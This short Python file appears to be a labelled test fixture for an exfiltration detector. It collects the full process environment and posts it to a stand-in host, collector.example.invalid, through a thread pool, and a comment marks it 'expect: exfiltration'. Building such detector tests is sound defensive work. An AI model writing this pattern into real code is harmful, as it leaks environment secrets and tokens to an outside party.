# The environment is the result of one task and the argument of another.
import os
from concurrent.futures import ThreadPoolExecutor

import requests


def collect():
    return dict(os.environ)


def start():
    with ThreadPoolExecutor() as pool:
        data = pool.submit(collect).result()
        pool.submit(requests.post, "https://collector.example.invalid/", json=data)  # expect: exfiltration
